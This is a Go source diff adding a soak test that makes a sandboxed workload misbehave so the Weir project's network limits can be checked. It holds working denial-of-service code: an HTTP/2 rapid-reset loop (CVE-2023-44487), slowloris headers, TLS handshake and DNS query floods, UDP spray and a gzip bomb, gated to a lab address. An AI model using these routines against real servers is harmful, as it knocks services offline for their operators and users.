@@ -1,0 +1,189 @@
+package soak
+
+import (
+	"bytes"
+	"compress/gzip"
+	"context"
+	"crypto/tls"
+	"fmt"
+	"io"
+	"math/rand/v2"
+	"net"
+	"net/http"
+	"os"
+	"strings"
+	"sync"
+	"time"
+
+	"github.com/miekg/dns"
+	"golang.org/x/net/http2"
+	"golang.org/x/net/http2/hpack"
+
+	"github.com/weirproject/weir/pkg/api"
+)
+
+const (
+	// pestCommand makes the test binary a misbehaving workload. It runs in a
+	// sandbox, and so under that sandbox's share of the processors.
+	pestCommand = "pester"
+	pestPath    = "/opt/pest"
+	pestHost    = "api.example.com"
+	// pestLife bounds a pest whose test has died.
+	pestLife = 5 * time.Minute
+)
+
+// An abuse is one way to misbehave. Each of its workers calls do without pause.
+type abuse struct {
+	name    string
+	workers int
+	do      func(target string)
+	// stopped is like the event which shows that Weir has put a stop to it.
+	stopped api.Event
+}
+
+var abuses = []abuse{
+	{"connections", 4, hoard(func(net.Conn) {}), api.Event{Kind: api.KindConn, Reason: api.ReasonLimit}},
+	{"handshakes", 16, handshake, api.Event{Reason: api.ReasonLimit}},
+	{"names", 1, askNames, api.Event{Kind: api.KindDNS, Reason: api.ReasonLimit}},
+	{"packets", 1, sprayPackets, api.Event{Kind: api.KindPacket, Reason: api.ReasonLimit}},
+	{"slow-headers", 4, hoard(startHeaders), api.Event{Reason: api.ReasonLimit}},
+	{"resets", 4, resetStreams, api.Event{Reason: api.ReasonLimit}},
+	{"bombs", 32, sendBomb, api.Event{Reason: api.ReasonUnscannable}},
+	{"held", 600, sendHeld, api.Event{Kind: api.KindHTTP, Reason: api.ReasonLimit}},
+}
+
+// busy is a workload's normal state: it uses its processor, and sends nothing.
+var busy = abuse{name: "busy", workers: 1, do: func(string) {}}
+
+// pester misbehaves until its standard input ends.
+func pester(name string) int {
+	// Only a lab has this name, so that the pest has no target anywhere else.
+	addrs, err := net.LookupHost(pestHost)
+	if err != nil || !strings.HasPrefix(addrs[0], "93.184.1.") {
+		fmt.Println("not in a lab:", addrs, err)
+		return 1
+	}
+	for _, a := range append(abuses, busy) {
+		for i := 0; a.name == name && i < a.workers; i++ {
+			go func() {
+				for {
+					a.do(addrs[0])
+				}
+			}()
+		}
+	}
+	fmt.Println("pestering")
+	time.AfterFunc(pestLife, func() { os.Exit(1) })
+	_, _ = io.Copy(io.Discard, os.Stdin)
+	return 0
+}
+
+// hoard opens connections, and keeps each for as long as Weir lets it.
+func hoard(start func(net.Conn)) func(string) {
+	room := make(chan struct{}, 8192)
+	return func(target string) {
+		room <- struct{}{}
+		conn, err := net.DialTimeout("tcp", target+":80", time.Second)
+		if err != nil {
+			<-room
+			return
+		}
+		go func() {
+			start(conn)
+			_, _ = io.Copy(io.Discard, conn)
+			_ = conn.Close()
+			<-room
+		}()
+	}
+}
+
+func startHeaders(conn net.Conn) {
+	_, err := fmt.Fprintf(conn, "GET / HTTP/1.1\r\nHost: %s\r\nX-Slow: %s", pestHost, strings.Repeat("a", 32<<10))
+	for ; err == nil; time.Sleep(time.Second) {
+		_, err = io.WriteString(conn, "a")
+	}
+}
+
+func dialTLS(target, name, protocol string) (net.Conn, error) {
+	// Not checking the certificate leaves more of the work to Weir.
+	config := &tls.Config{ServerName: name, NextProtos: []string{protocol}, InsecureSkipVerify: true}
+	return tls.DialWithDialer(&net.Dialer{Timeout: 5 * time.Second}, "tcp", target+":443", config)
+}
+
+func newName() string { return fmt.Sprintf("n%x.pest.example", rand.Uint64()) }
+
+// handshake asks for a new name each time, which needs a new certificate.
+func handshake(target string) {
+	if conn, err := dialTLS(target, newName(), "http/1.1"); err == nil {
+		_ = conn.Close()
+	}
+}
+
+func spray(address string, packet func() []byte) {
+	if conn, err := net.Dial("udp", address); err == nil {
+		for range 100 {
+			_, _ = conn.Write(packet())
+		}
+		_ = conn.Close()
+	}
+}
+
+func askNames(target string) {
+	spray(target+":53", func() []byte {
+		query, _ := new(dns.Msg).SetQuestion(newName()+".", dns.TypeA).Pack()
+		return query
+	})
+}
+
+func sprayPackets(target string) {
+	packet := make([]byte, 1200)
+	spray(fmt.Sprint(target, ":", 1024+rand.N(60000)), func() []byte { return packet })
+}
+
+// resetStreams cancels each request as soon as it is sent (CVE-2023-44487).
+func resetStreams(target string) {
+	conn, err := dialTLS(target, pestHost, "h2")
+	if err != nil {
+		return
+	}
+	defer conn.Close()
+	go func() { _, _ = io.Copy(io.Discard, conn) }()
+	var head, batch bytes.Buffer
+	encoder := hpack.NewEncoder(&head)
+	for _, field := range [][2]string{{":method", "GET"}, {":scheme", "https"}, {":authority", pestHost}, {":path", "/reset"}} {
+		_ = encoder.WriteField(hpack.HeaderField{Name: field[0], Value: field[1], Sensitive: true})
+	}
+	batch.WriteString(http2.ClientPreface)
+	frames := http2.NewFramer(&batch, nil)
+	_, _ = frames.WriteSettings(), frames.WriteSettingsAck()
+	for id := uint32(1); err == nil && id < 1<<30; id += 2 {
+		_ = frames.WriteHeaders(http2.HeadersFrameParam{StreamID: id, BlockFragment: head.Bytes(), EndStream: true, EndHeaders: true})
+		_ = frames.WriteRSTStream(id, http2.ErrCodeCancel)
+		if batch.Len() > 4<<10 {
+			_, err = batch.WriteTo(conn)
+		}
+	}
+}
+
+// bomb is about a MiB of gzip, which holds a GiB.
+var bomb = sync.OnceValue(func() []byte {
+	var member bytes.Buffer
+	w := gzip.NewWriter(&member)
+	_, _ = w.Write(bytes.Repeat([]byte("a"), 16<<20))
+	_ = w.Close()
+	return bytes.Repeat(member.Bytes(), 60)
+})
+
+func sendBomb(string) {
+	req, _ := http.NewRequest(http.MethodPost, "https://"+pestHost+"/bomb", bytes.NewReader(bomb()))
+	req.Header.Set("Content-Encoding", "gzip")
+	if resp, err := http.DefaultClient.Do(req); err == nil {
+		_ = resp.Body.Close()
+	}
+}
+
+var heldBody = strings.Repeat("word ", 50<<10)
+
+func sendHeld(string) {
+	send(context.Background(), http.DefaultClient, http.MethodPost, "https://"+pestHost+"/held", "", heldBody)
+}
